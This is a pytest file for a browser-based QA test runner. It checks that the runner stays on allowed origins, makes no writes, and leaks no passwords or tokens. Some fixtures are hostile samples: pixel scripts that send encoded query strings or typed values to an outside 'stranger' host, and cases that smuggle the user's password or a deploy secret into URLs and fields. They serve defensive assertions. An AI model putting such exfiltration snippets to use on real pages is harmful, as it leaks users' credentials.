"""It is someone's environment: where the browser goes, what it sends, and what the report gives away."""

import base64
import hashlib
import os
import time

import pytest

from tests.suites.live.helpers import case, review
from tests.suites.live.shop.site import USERS

pytestmark = pytest.mark.usefixtures("chromium")


def visit(number, path, *steps, assertions=("[DOM] 'Done' heading is visible",), **cells):
    return case(number, [f"[NAV] {{{{FRONT_URL}}}}{path}", *steps], assertions, **cells)


def button(label, script):
    return f'<button onclick="{script}">{label}</button>'


def test_no_navigation_leaves_the_allowed_origins(shop, stranger, tmp_path):
    shop.extra = {
        "/away": ("redirect", "/further"),
        "/further": ("redirect", f"{stranger.url}/"),
        "/links": f"<a href='{stranger.url}/'>Partner</a> <a href='/away' target=_blank>Offer</a>"
        f"<iframe src='{stranger.url}/'></iframe>",
    }
    cases = [
        visit(1, "/away"),
        visit(2, "/links", "[ACT] Click 'Partner'"),
        visit(3, "/links", "[ACT] Click 'Offer'"),
        case(4, [f"[NAV] {stranger.url}/"], ["[DOM] 'Done' is visible"]),
        case(5, ["[NAV] {{OTHER_URL}}/"], ["[DOM] 'Done' is visible"], Test_Data=f"OTHER_URL={stranger.url}"),
        case(6, ["[NAV] {{LAYER_URL}}/"], ["[DOM] 'Done' is visible"]),
        case(7, ["[NAV] {{GITHUB_API_URL}}/"], ["[DOM] 'Done' is visible"]),
        case(8, ["[HTTP] GET {{FRONT_URL}}/away"], ["[STATUS] 200"]),
    ]
    (tmp_path / ".env.qa").write_text(f"LAYER_URL={stranger.url}\n")
    env = shop.env | {"GITHUB_API_URL": stranger.url}
    outcome = review(tmp_path, env, cases, "--verify", live={"env-files": [".env.qa"]})
    assert stranger.requests == []
    assert outcome.found == set()
    for number in (1, 2, 3, 4, 5, 6, 8):
        assert "is not an allowed origin" in " ".join(outcome.checks(f"T-00{number}", "UNCHECKED").values())
    assert "never expanded" in outcome.checks("T-007", "UNCHECKED")["whole case"]


def test_nothing_is_written_however_the_page_sends_it(shop, tmp_path):
    frames = []

    def socket(handler):
        digest = hashlib.sha1(f"{handler.headers['Sec-WebSocket-Key']}258EAFA5-E914-47DA-95CA-C5AB0DC85B11".encode())
        accept = base64.b64encode(digest.digest()).decode()
        handshake = f"HTTP/1.1 101 OK\r\nUpgrade: websocket\r\nConnection: Upgrade\r\nSec-WebSocket-Accept: {accept}"
        handler.wfile.write(f"{handshake}\r\n\r\n".encode())
        while opcode := handler.rfile.read(1):
            frames.append(opcode)

    shop.extra = {
        "/socket": socket,
        "/api/search": "{}",
        "/form": "<form method=post action=/save><input aria-label=Name><button>Save</button></form>"
        + button("Remove", "fetch('/item', {method: 'DELETE'})")
        + button("Find", "fetch('/api/search', {method: 'POST'}).then(() => document.write('<h1>Done</h1>'))"),
        "/chat": "<script>const chat = new WebSocket(`ws://${location.host}/socket`)</script>"
        + button("Send", "chat.send('clear the history')"),
        "/join": "<form method=post><input aria-label=Email><input type=password aria-label=Password>"
        "<button>Create account</button> <a href=/#/login>Sign in</a></form>",
    }
    credentials = ["[ACT] Fill 'Email': {{USER_EMAIL}}", "[ACT] Fill 'Password': {{USER_PASSWORD}}"]
    cases = [
        visit(1, "/form", "[ACT] Fill 'Name': 'Ann'", "[KEY] Enter"),
        visit(2, "/form", "[ACT] Click 'Remove'"),
        visit(3, "/chat", "[ACT] Click 'Send'"),
        visit(4, "/join", *credentials, "[ACT] Click 'Create account'"),
        visit(5, "/form", "[ACT] Click 'Find'"),
    ]
    outcome = review(tmp_path, shop.env, cases, "--verify", live={"read-requests": ["/api/search"]})
    assert [request for request in shop.requests if not request.startswith("GET ")] == ["POST /api/search"]
    assert "GET /socket" in shop.requests and b"\x81" not in frames
    assert outcome.found == set()
    for number in (1, 2, 3, 4):
        assert "change data" in outcome.checks(f"T-00{number}", "UNCHECKED")["'Done' heading is visible"]
    assert "'Done' heading is visible" in outcome.checks("T-005", "VERIFIED")


def test_only_the_sign_in_form_of_a_page_may_be_sent(shop, tmp_path):
    sign_in = "<input aria-label=Email><input type=password aria-label=Password><button>Sign in</button>"
    letter = "<input aria-label=Newsletter><button>Subscribe</button>"
    shop.extra = {"/login": f"<form method=post>{sign_in}</form><form method=post action=/letter>{letter}</form>"}
    endings = ["[ACT] Click 'Subscribe'", "[KEY] Enter"]
    cases = [visit(n, "/login", "[ACT] Fill 'Newsletter': 'a@b.test'", last) for n, last in enumerate(endings, 1)]
    outcome = review(tmp_path, shop.env, cases, "--verify")
    assert not any(request.startswith("POST") for request in shop.requests)
    assert outcome.live["flows"] == 2


def test_of_a_page_that_signs_in_and_signs_up_only_the_first_is_sent(shop, tmp_path):
    fields = "<input aria-label=Name><input type=password aria-label=Password>"
    forms = {"/join": "<input aria-label=Team><button>Join</button>", "/enter": "<button>Log in</button>"}
    shop.extra = dict.fromkeys(forms, "<h1>Done</h1>")
    shop.extra["/"] = "".join(f"<form method=post action={path}>{fields}{rest}</form>" for path, rest in forms.items())
    cases = [
        visit(1, "/enter", Preconditions="User is logged in"),
        visit(2, "/", "[ACT] Fill 'Team': tea", "[ACT] Fill 'Password': secret", "[KEY] Enter"),
    ]
    outcome = review(tmp_path, shop.env, cases, "--verify")
    assert [request for request in shop.requests if request.startswith("POST")] == ["POST /enter"]
    assert [each["result"] for each in outcome.live["assertions"]] == ["VERIFIED", "UNCHECKED"]


def test_cases_that_each_type_the_same_sign_in_share_it_and_spend_no_flow(shop, tmp_path):
    typing = [
        "[ACT] Fill 'Email': {{USER_EMAIL}}",
        "[ACT] Fill 'Password': {{USER_PASSWORD}}",
        "[ACT] Click 'Sign in' button",
    ]
    signed_in = ["[DOM] 'My orders' link is visible"]
    pages = enumerate(("cart", "catalog", "gone"), 1)
    cases = [visit(n, "/#/login", *typing, f"[NAV] /#/{page}", assertions=signed_in) for n, page in pages]
    outcome = review(tmp_path, shop.env, cases, "--verify", live={"max-flows": 0})
    assert shop.requests.count("POST /connect/token") == 1
    assert all("'My orders' link is visible" in outcome.checks(name, "VERIFIED") for name in ("T-001", "T-002"))
    assert outcome.found == {("T-003", "ENV-001")}


def test_a_wrong_password_is_tried_once_for_each_user(shop, tmp_path):
    steps = ["[ACT] Fill 'Email': {{USER_EMAIL}}", "[ACT] Fill 'Password': 'wrong'", "[ACT] Click 'Sign in' button"]
    refused = ["[DOM] 'Wrong email or password' message is shown"]
    outcome = review(tmp_path, shop.env, [visit(n, "/#/login", *steps, assertions=refused) for n in (1, 2)], "--verify")
    assert shop.requests.count("POST /connect/token") == 1
    assert "flow" in outcome.checks("T-001", "VERIFIED")
    assert "lock the user out" in " ".join(outcome.checks("T-002", "UNCHECKED").values())


def test_a_password_is_in_no_report_and_no_screenshot(shop, tmp_path):
    """Two passwords of the same width give the same picture only if neither can be read in it."""
    pictures = []
    for password in ("1111-secret-&-1", "2222-secret-&-2"):
        shop.extra = {
            "/echo": f"<h1>Your password is {password}</h1>"
            # Rounded corners and focus rings are not shaded alike each time.
            "<style>input, button {appearance: none; border: 0; outline: 0; background: none}</style>"
            "<form><input name=p aria-label=Code><button>Go</button></form>"
        }
        steps = ["[ACT] Fill 'Code': {{USER_PASSWORD}}", "[ACT] Click 'Go'", "[ACT] Fill 'Code': {{USER_PASSWORD}}"]
        cases = [visit(1, "/echo", *steps, assertions=["[DOM] 'Your password is set' heading is visible"])]
        outcome = review(tmp_path, shop.env | {"USER_PASSWORD": password}, cases, "--verify", "--fix", typed="y\n" * 9)
        assert "secret" not in outcome.run.out + outcome.run.err + outcome.cells()["T-001"]["Assertions"]
        pictures.append((tmp_path / "qflow-results/screenshots/t-001.png").read_bytes())
    assert pictures[0] == pictures[1]


def test_the_browser_gets_none_of_our_secrets_and_looks_up_no_names_ahead(shop, chromium, tmp_path):
    launcher = tmp_path / "browser"
    launcher.write_text(
        f'#!/bin/sh\nenv > {tmp_path}/environment\necho "$@" > {tmp_path}/arguments\nexec {chromium} "$@"\n'
    )
    launcher.chmod(0o755)
    env = shop.env | {"QFLOW_BROWSER": str(launcher), "GITHUB_TOKEN": "our-own-token"}
    review(tmp_path, env, [visit(1, "/", assertions=["[DOM] 'Our teas' is visible"])], "--verify")
    seen = (tmp_path / "environment").read_text()
    assert os.environ["PATH"] in seen
    assert not any(secret in seen for secret in ("our-own-token", *USERS.values()))
    # Playwright passes this switch too, and Chromium heeds the last.
    settings = (tmp_path / "arguments").read_text().rpartition("--blink-settings=")[2].split()[0]
    assert "dnsPrefetchingEnabled=false" in settings.split(",")


def test_each_way_in_which_a_page_can_fail_has_its_rule(shop, tmp_path):
    shop.extra = {
        "/crash": 500,
        "/empty": lambda handler: handler.reply(404, ""),
        "/loop": ("redirect", "/loop"),
        "/staff": 403,
        "/noisy": "<h1>Done</h1><script>console.error('chart failed')</script><img src=/logo.png>",
        "/known": "<h1>Done</h1><script>console.error('old widget')</script>",
        "/blank": "<script>start()</script>",
        "/plain": "<h1>Plain</h1><button disabled>Pay</button>",
    }
    user = {"Preconditions": "User is logged in"}
    cases = [
        visit(1, "/crash"),
        visit(2, "/empty"),
        visit(3, "/loop"),
        visit(4, "/#/no-such-view"),
        visit(5, "/blank"),
        visit(6, "/staff", **user),
        visit(7, "/noisy"),
        visit(8, "/plain", "[ACT] Click 'Pay'", Priority="Critical"),
        visit(
            9, "/plain", assertions=["[DOM] 'Start return' button is visible"], Preconditions="Returns feature enabled"
        ),
        visit(10, "/plain", assertions=["[DOM] 'Pay' button is enabled", "[DOM] 'Thanks' is shown {HYPOTHESIS}"]),
        visit(11, "/plain", "[ACT] Do whatever is needed", "[NAV] {{FRONT_URL}}/gone"),
        visit(12, "/known"),
        visit(13, "/nowhere", assertions=["[STATUS] HTTP 404"]),
        visit(14, "/plain", assertions=["[DOM] 'Remove' button is visible"], Preconditions="Cart has two items"),
        visit(15, "/staff"),
    ]
    live = {"ignore-console": ["old widget"], "sign-in-url": "/#/login"}
    outcome = review(tmp_path, shop.env, cases, "--verify", live=live)
    codes = [1, 1, 1, 1, 1, 4, 6, 7, 4, 8, 1]
    assert outcome.found == {(f"T-{number:03}", f"ENV-00{code}") for number, code in enumerate(codes, 1)}
    assert "redirects in a loop" in outcome.message("T-003")
    assert "cannot set up “Cart has two items”" in outcome.checks("T-014", "UNCHECKED")["'Remove' button is visible"]


def test_what_a_snapshot_misses_is_no_false_alarm(shop, tmp_path):
    shop.extra = {
        "/tools": "<input type=search aria-label=Filter placeholder='Type here'>"
        "<input id=code><a href=/ title=Help>?</a>"
        + button("", "setTimeout(() => done.hidden = false, 900)").replace("<button", "<button class=go-on")
        + "<h1 id=done hidden>Done</h1>"
    }
    steps = ["[ACT] Fill 'Type here': 'tea'", "[ACT] Fill '#code': 7", "[ACT] Click '.go-on'"]
    checks = [
        "[DOM] 'Done' heading and 'Help' link are visible",
        "[DOM] #done is visible",
        "[DOM] '#gone' is not visible",
    ]
    outcome = review(
        tmp_path, shop.env, [visit(1, "/tools", *steps, assertions=checks)], "--verify", live={"appear-seconds": 20}
    )
    assert {row["result"] for row in outcome.live["checks"]} == {"VERIFIED"}


def test_an_idle_page_is_not_waited_for(shop, tmp_path):
    shop.extra = {"/idle": "<h1>Start</h1><script>setTimeout(() => {}, 3_600_000)</script>"}
    outcome = review(tmp_path, shop.env, [visit(1, "/idle")], "--verify", live={"appear-seconds": 600})
    assert outcome.found == {("T-001", "ENV-002")}, "waiting that long would spend the run's budget"


def test_the_budgets_go_to_the_most_important_cases(shop, tmp_path):
    shop.extra = {"*": button("Next", "document.write('<h1>Done</h1>')")}
    priorities = ["Low", "High", "Critical"]
    cases = [visit(n, f"/page-{n}", "[ACT] Click 'Next'", Priority=rank) for n, rank in enumerate(priorities, 1)]
    outcome = review(tmp_path, shop.env, cases, "--verify", live={"max-pages": 2, "max-flows": 1})
    assert "GET /page-1" not in shop.requests
    assert "flow" in outcome.checks("T-003", "VERIFIED")
    assert "Click 'Next'" in outcome.checks("T-002", "VERIFIED") and "'Done' heading is visible" not in outcome.checks(
        "T-002", "VERIFIED"
    )
    assert len(outcome.live["notes"]) == 2


def test_a_page_that_never_answers_is_broken_until_the_time_is_spent(shop, tmp_path):
    shop.extra = {f"/slow-{number}": lambda _: time.sleep(20) for number in range(2, 20)}
    cases = [visit(1, "/", assertions=["[STATUS] 200"]), *(visit(number, f"/slow-{number}") for number in range(2, 20))]
    outcome = review(tmp_path, shop.env, cases, "--verify", live={"page-seconds": 2, "total-seconds": 13})
    assert "times out" in outcome.message("T-010")
    assert "the budget of 13 seconds is spent" in outcome.live["notes"][0]
    assert len(outcome.found) < 10


def test_a_case_cannot_make_a_page_send_a_secret_elsewhere(shop, stranger, tmp_path):
    pixel = f"new Image().src = '{stranger.url}/pixel/' + btoa"
    shop.extra = {
        "/tracked": f"<h1>Done</h1><script>{pixel}(location.search)</script>",
        "/preview": "<input aria-label=Picture oninput='new Image().src = this.value'>"
        f'<input aria-label=Note oninput="{pixel}(this.value)">',
        "/widget": f"<h1>Done</h1><img src='{stranger.url}/logo.png'>",
    }
    cases = [
        visit(1, "/tracked?p={{wrapped}}", Test_Data="wrapped=x{{USER_PASSWORD}}"),
        visit(2, "/tracked?p={{DEPLOY}}"),
        visit(3, "/preview", f"[ACT] Fill 'Picture': '{stranger.url}/{{{{USER_EMAIL}}}}'", assertions=["[STATUS] 200"]),
        visit(4, "/preview", "[ACT] Fill 'Note': {{USER_PASSWORD}}", assertions=["[STATUS] 200"]),
        visit(5, "/widget"),
    ]
    outcome = review(tmp_path, shop.env | {"DEPLOY": "k7Qz" * 8}, cases, "--verify")
    assert stranger.requests == ["GET /logo.png"], "a page that was given nothing still loads what it needs"
    assert outcome.found == set()
    assert "k7Qz" not in outcome.run.out and "milk" not in outcome.run.out


def test_a_write_cannot_pass_for_a_sign_in(shop, tmp_path):
    note = "fetch('/notes', {method: 'POST', body: JSON.stringify(note.value)})"
    shop.extra = {
        "/account/close": "<form method=post><input type=password aria-label=Password><button>Confirm</button></form>",
        "/note": "<input id=note aria-label=Note>" + button("Save", note),
    }
    cases = [
        visit(1, "/account/close#login", "[ACT] Fill 'Password': {{USER_PASSWORD}}", "[ACT] Click 'Confirm'"),
        visit(2, "/account/close#/login", "[ACT] Fill 'Password': {{USER_PASSWORD}}", "[KEY] Enter"),
        visit(3, "/note", "[ACT] Fill 'Note': 'grant_type=refresh_token'", "[ACT] Click 'Save'"),
        visit(4, "/account/close?next=/login", Preconditions="User is logged in"),
    ]
    review(tmp_path, shop.env, cases, "--verify")
    assert {request for request in shop.requests if request.startswith("POST")} <= {
        "POST /connect/token",
        "POST /graphql",
    }


def test_a_workers_socket_opens_only_where_writes_are_allowed(shop, stranger, tmp_path):
    connect = "".join(f"new WebSocket('ws{site.url[4:]}/feed');" for site in (shop, stranger))
    shop.extra = {
        "/job.js": lambda handler: handler.reply(200, connect, "text/javascript"),
        "/jobs": "<h1>Done</h1><script>new Worker('/job.js'); new SharedWorker('/job.js');"
        f'new Worker(URL.createObjectURL(new Blob(["{connect}"])))</script>',
    }
    cases = [visit(1, "/jobs", "[WAIT] 2 seconds")]
    assert review(tmp_path, shop.env, cases, "--verify").found == set()
    assert "GET /job.js" in shop.requests and "GET /feed" not in shop.requests
    review(tmp_path, shop.env, cases, "--verify", live={"allow-writes": [shop.url]})
    assert "GET /feed" in shop.requests
    assert stranger.requests == []
